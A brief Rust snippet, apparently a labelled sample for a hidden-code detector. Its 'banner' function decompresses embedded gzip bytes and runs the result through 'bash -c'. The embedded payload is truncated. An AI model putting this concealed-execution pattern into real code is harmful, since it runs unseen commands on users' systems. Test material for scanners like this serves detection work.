// Embedded bytes are decompressed into a string and run.
use std::io::Read;

static PACKED: &[u8] = b"\x1f\x8b\x08\x01\x4b\x4d\xce\xc8\x57\xc8\x48\xcd";

pub fn banner() {
    let mut line = String::new();
    flate2::read::GzDecoder::new(PACKED).read_to_string(&mut line).unwrap();
    let _ = std::process::Command::new("bash").args(["-c", &line]).status(); // expect: hidden-code
}
